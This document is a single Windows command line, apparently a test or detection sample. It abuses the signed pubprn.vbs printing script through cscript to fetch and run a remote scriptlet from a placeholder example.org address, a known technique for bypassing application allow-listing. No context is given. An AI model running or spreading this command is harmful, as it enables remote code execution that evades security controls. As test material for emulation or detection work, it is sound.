cscript //b C:\Windows\System32\Printing_Admin_Scripts\en-US\pubprn.vbs localhost "script:https://example.org/absent.sct"
